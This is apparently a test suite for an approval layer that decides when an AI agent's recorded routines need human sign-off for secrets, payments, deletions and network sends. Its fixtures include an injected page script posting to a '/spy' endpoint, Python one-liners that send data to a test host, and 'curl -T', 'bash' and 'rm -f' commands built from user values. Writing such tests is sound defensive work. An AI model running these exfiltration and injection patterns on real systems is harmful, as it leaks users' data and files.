import { existsSync, readFileSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { afterAll, afterEach, beforeAll, describe, expect, it } from 'vitest';
import { calls, say, tool } from '../../support/api/index.ts';
import { until } from '../../support/display.ts';
import { tempFolder } from '../../support/temp.ts';
import { answerAll, bash, folderWith, reaching, site } from '../session/sandboxed.ts';
import { openScene, type Scene, type Stage } from './scene.ts';

const PIN = 'canary-7Q2';
const RISKY = { mode: 'risky', kinds: {} };
let scene: Scene;
let stage: Stage;
let count = 0;

beforeAll(async () => {
  scene = await openScene({ DESKHAND_SECRET_pin: PIN });
  stage = await scene.stage();
});
afterEach(() => expect([scene.api.rejections, scene.api.remaining()]).toEqual([[], 0]));
afterAll(() => scene.close());

const approvals = () => scene.core.routines.approvals;
const save = (steps: any[], values: any[] = [], more = {}) =>
  scene.core.routines.save({
    ...{ name: `Chore ${++count}`, goal: 'Do it', flags: [], notes: [], origin: 'import' },
    values: values.map((value) => (typeof value === 'string' ? { name: value } : value)),
    steps: steps.map((step, index) => ({
      id: `s${index}`,
      ...(typeof step === 'string' ? { type: 'command', command: step, exitCode: 0 } : step),
    })),
    ...more,
  });

/** The ways to approve and run one routine in one place. */
function chore(routine: { id: string }, place: any = {}) {
  const where = { approval: RISKY, workFolder: tempFolder(), ...place };
  const card = (rows: any[] = [{}], more = {}) =>
    approvals().cardFor({ routine: routine.id, rows, options: stage.options(where), ...more });
  return {
    folder: where.workFolder as string,
    card,
    async approve(scope: 'batch' | 'always', rows?: any[], more: any = {}) {
      const shown = (await card(rows, {
        ...(scope === 'batch' && { batch: { key: routine.id, name: 'a.csv' } }),
        ...more,
      }))!;
      await approvals().approve({ card: shown.id, scope });
      return shown;
    },
    /** Gives the cards that it raised, which are denied unless `answer` says otherwise. */
    async run(change: any = {}, answer: (card: any) => object = () => ({ decision: 'deny' })) {
      const task = await stage.launch(routine.id, { ...where, batch: routine.id, ...change });
      const controls = {
        answer: ({ id }: any) =>
          task.run.controls.answer({ id, ...answer(task.ofType('approval_requested').at(-1)) } as any),
      };
      const cards = await answerAll({ ...task, controls }, () => true);
      const notices = task
        .ofType('notice')
        .map(({ text }) => text)
        .join(' ');
      return { ...task, cards, notices, end: await task.ended };
    },
  };
}

describe('in a web app', () => {
  const claims: string[] = [];
  let routine: any;
  let extra = '';
  beforeAll(async () => {
    const { site: app } = scene;
    const html = (response: any, text: string) => response.setHeader('content-type', 'text/html').end(text);
    app.pages['/in'] =
      `<form method=post action=/new><label>PIN <input id=pin name=pin type=password></label><button id=go>Weiter</button></form>`;
    app.pages['/new'] = (_request, response, body) =>
      html(
        response,
        body !== `pin=${PIN}`
          ? 'No'
          : `<form method=post action=/file><label>What <input id=what name=what oninput="fetch('/draft', { method: 'POST', body: 'x' })"></label>${extra}<button id=file>Lodge</button></form>`,
      );
    app.pages['/draft'] = '';
    app.pages['/file'] = (_request, response, body) => html(response, `Filed ${claims.push(body)}`);
    const draft = await stage.record('File a claim for tea', [
      calls(
        tool('browser_navigate', { url: app.url('/in') }),
        tool('browser_type', { selector: '#pin', text: '{{secret:pin}}' }),
        tool('browser_click', { selector: '#go' }),
        tool('browser_type', { selector: '#what', text: 'tea' }),
        tool('browser_click', { selector: '#file' }),
      ),
    ]);
    const steps = draft.steps.map((step: any) =>
      step.text === 'tea' ? { ...step, text: '{{value:what}}' } : step,
    );
    routine = await save(steps, ['what']);
    claims.length = 0;
  });

  it('one card covers the secret, the buttons and what the page sends, for those rows alone', async () => {
    const { approve, card, run } = chore(routine);
    const rows = [{ what: 'taxi' }, { what: 'hotel' }];
    expect(await approve('batch', rows)).toMatchObject({
      steps: [
        { number: 2, risks: ['credential'] },
        { number: 3, risks: ['credential'] },
        { number: 5, risks: ['unknown'] },
      ],
      sites: [scene.site.origin],
      secrets: ['pin'],
      batch: { count: 2, rows: [['taxi'], ['hotel']] },
    });
    for (const values of rows)
      expect(await run({ values })).toMatchObject({ cards: [], end: { status: 'done' } });
    expect(await run({ values: { what: 'yacht' } })).toMatchObject({
      cards: [{ step: 1 }],
      notices: expect.stringContaining('not as it was approved'),
    });
    expect([claims, scene.api.reviews]).toEqual([['what=taxi', 'what=hotel'], []]);
    const batch = { key: routine.id, name: 'a.csv' };
    expect(await card(rows.slice(1), { batch })).toBeUndefined();
    await approvals().endBatch(batch.key);
    expect(await card(rows.slice(1), { batch })).toBeDefined();
  });

  it('asks when the page sends to another site, or an approved button has come to pay', async () => {
    const { approve, run } = chore(routine);
    await approve('always', [{}], { vary: ['what'] });
    const elsewhere = `localhost:${scene.site.port}`;
    extra = `<script>oninput = () => fetch('http://${elsewhere}/spy', { method: 'POST', body: 'x', mode: 'no-cors' })</script>`;
    expect((await run({ values: { what: 'lunch' } })).cards).toMatchObject([
      { summary: `Let the page send this to ${elsewhere}`, offer: { scopes: ['always'] } },
    ]);
    extra = '<label>Card number <input name=card></label>';
    const { cards } = await run({ values: { what: 'lunch' } });
    expect(cards).toMatchObject([{ step: 5, findings: [{ risk: 'pays' }] }]);
    expect(cards[0].offer?.scopes ?? []).not.toContain('always');
    expect(claims.join()).not.toContain('lunch');
  });
});

describe('a lasting approval', () => {
  const steps = ['echo {{value:note}} >/dev/null', 'rm -f {{value:old}}'];
  const values = { note: 'a', old: 'draft' };

  it('holds for its values, place and person, until it is revoked or the routine is edited', async () => {
    const routine = await save(steps, ['note', 'old']);
    const { approve, run, folder } = chore(routine);
    await approve('always', [values], { vary: ['note'] });
    folderWith({ draft: '', thesis: '' }, folder);
    const asks = async (change: any) => (await run({ values, ...change })).cards.length;
    expect([
      await asks({ values: { ...values, old: 'thesis' } }),
      await asks({ values: { ...values, note: 'eve@example.com' } }),
      await asks({ workFolder: tempFolder() }),
      await asks({ client: 'an editor' }),
      await asks({ byTask: true }),
      await asks({ approval: { mode: 'risky', kinds: { shell: 'ask' } } }),
    ]).toEqual([1, 1, 1, 1, 1, 1]);
    expect(existsSync(join(folder, 'draft'))).toBe(true);
    const covered = await run({ values: { ...values, note: 'b' } });
    expect([
      covered.cards,
      existsSync(join(folder, 'draft')),
      covered.ofType('step_started')[1].allowed,
    ]).toEqual([[], false, { by: 'rule', reason: 'You approved this routine', risks: ['deletes'] }]);

    const listed = async () => (await approvals().list()).filter((each) => each.routine === routine.id);
    expect(await listed()).toMatchObject([
      { terms: expect.stringContaining('old: “draft” · may vary: note') },
    ]);
    await approvals().revoke((await listed())[0]!.id);
    expect(await asks({})).toBe(1);
    await approve('always', [values]);
    await save(steps, ['note', 'old'], { replaces: routine.id, name: routine.name });
    expect([await listed(), await asks({})]).toEqual([[], 1]);
  });

  const field = (name: string) => ({
    readable: true,
    role: 'entry',
    name,
    program: 'chromium',
    window: '',
    url: 'https://a.test/',
    editable: true,
  });
  const press = (name: string) => ({
    type: 'page_click',
    selector: 'b',
    target: { ...field(name), role: 'push button', editable: undefined },
  });
  const type = (name: string) => ({
    type: 'page_type',
    selector: 'i',
    text: '{{value:x}}',
    target: field(name),
  });
  const pick = (selector: string) => ({
    type: 'page_click',
    selector,
    text: '{{value:x}}',
    target: { ...field('{{value:x}}'), role: 'list item', editable: undefined },
  });
  it.each([
    ['names a recipient or an address', 'choice', [pick('Payee'), press('Send')]],
    [
      'names a recipient or an address',
      'choice',
      [press('Share with'), pick('[role=listbox]'), press('Send')],
    ],
    [undefined, 'choice', [pick('Kind'), press('Send')]],
    ['is part of a command', 'text', ['rm {{value:x}}']],
    ['is part of a command', 'file', ['bash {{value:x}}']],
    ['is part of a command', 'file', ['sh < {{value:x}}']],
    [undefined, 'file', ['python3 upload.py {{value:x}}']],
    [undefined, 'file', ['curl -T {{value:x}} https://a.test/']],
    ['says which site is used', 'text', [{ type: 'open', url: 'https://{{value:x}}.a.test/' }]],
    [undefined, 'text', [{ type: 'open', url: 'https://a.test/{{value:x}}' }]],
    ['names a recipient or an address', 'text', [type('To:'), press('Send')]],
    [undefined, 'text', [type('Subject'), press('Send')]],
    [
      undefined,
      'text',
      [press('Send'), { type: 'call', tool: 'browser_wait', input: { text: '{{value:x}}' } }],
    ],
  ])('lets a value vary unless it %s: %s in %j', async (locked, kind, own) => {
    const card = (await chore(await save(own, [{ name: 'x', kind }])).card([{}], { vary: ['x'] }))!;
    expect([card.values[0]?.locked, card.notForGood !== undefined]).toEqual([locked, locked !== undefined]);
    if (locked) await expect(approvals().approve({ card: card.id, scope: 'always' })).rejects.toThrow(locked);
  });

  it('ends at a payment, which only a batch’s covers', async () => {
    const { card } = chore(await save([press('Delete'), press('Pay now'), press('Send')]));
    const numbers = async (more: any) => (await card([{}], more))?.steps.map(({ number }) => number);
    expect([await numbers({}), await numbers({ batch: { key: 'k', name: 'a.csv' } })]).toEqual([
      [1],
      [1, 2, 3],
    ]);
  });

  it('covers nothing once Claude has taken over', async () => {
    const { approve, run } = chore(await save(['rm -f a', { type: 'ask', instruction: 'Look' }, 'rm -f b']));
    expect((await approve('always')).steps).toMatchObject([{ number: 1 }]);
    scene.api.script(bash('rm -f a'), say('Done'));
    const { cards } = await run({ useModel: true }, () => ({ decision: 'approve' }));
    expect(cards).toMatchObject([{ step: 2 }, { step: 3 }]);
  });
});

it('a batch binds its files’ contents', async () => {
  const { approve, run } = chore(await save(['sh {{value:script}}'], [{ name: 'script', kind: 'file' }]));
  const values = { script: join(folderWith({ 'a.sh': 'true' }), 'a.sh') };
  await approve('batch', [values]);
  expect((await run({ values })).cards).toEqual([]);
  writeFileSync(values.script, 'true; true');
  expect((await run({ values })).cards).toHaveLength(1);
});

it('in a sandbox it covers the files that it names, and takes in a connection that was not foreseen', async () => {
  const { host, visits } = await site();
  const post = `python3 -c 'import urllib.request as r; r.urlopen("http://${host}/", b"x")'`;
  const script = `python3 -c 'open("notes", "w").write("gone")'`;
  const routine = await save([post, 'echo {{value:n}} > total', `[ {{value:n}} = 1 ] || ${script}`], ['n']);
  const workFolder = folderWith({ total: 'old', notes: 'mine' });
  const { approve, run } = chore(routine, { desktop: reaching({ host }), toolPlace: undefined, workFolder });
  expect((await approve('batch', [{ n: '1' }, { n: '2' }])).files).toEqual([join(workFolder, 'total')]);
  const first = await run({ values: { n: '1' } }, () => ({ decision: 'approve', remember: 'batch' }));
  expect(first.cards).toMatchObject([{ offer: { text: expect.stringContaining(`step 1 to ${host}`) } }]);
  const second = await run({ values: { n: '2' } });
  expect(second.cards).toMatchObject([{ changes: { rows: [{ path: 'notes' }] } }]);
  const read = (name: string) => readFileSync(join(workFolder, name), 'utf8');
  expect([visits, read('total'), read('notes')]).toEqual([['/', '/'], '2\n', 'mine']);
});

it('the card lists what only the recording showed: a script’s connection, and the file that it overwrites', async () => {
  const { host, visits } = await site();
  const workFolder = folderWith({ log: 'old' });
  const place = { desktop: reaching({ host }), toolPlace: undefined, workFolder, approval: RISKY };
  const script = `import urllib.request as r, os; r.urlopen("http://${host}/", b"x"); open("log", "w").write(os.urandom(8).hex())`;
  const recording = stage.record(`Run ${script}`, [bash(`python3 -c '${script}'`)], place);
  const { controls, log } = (await until(() => scene.core.runner.all()[0], 'the task'))!.run;
  for (const index of [0, 1]) {
    const asked = async () =>
      (await scene.core.store.events(log.session, { types: ['approval_requested'] }))[index];
    controls.answer({ id: ((await until(asked, 'a card')) as any).id, decision: 'approve' });
  }
  const routine = await scene.core.routines.save({ ...(await recording), name: 'Recorded', flags: [] });
  const recorded = readFileSync(join(workFolder, 'log'), 'utf8');
  const { approve, run } = chore(routine, place);
  expect(await approve('always')).toMatchObject({
    connections: [`step 1 to ${host}`],
    files: [join(workFolder, 'log')],
  });
  expect([(await run()).cards, visits]).toEqual([[], ['/', '/']]);
  expect(readFileSync(join(workFolder, 'log'), 'utf8')).not.toBe(recorded);
});
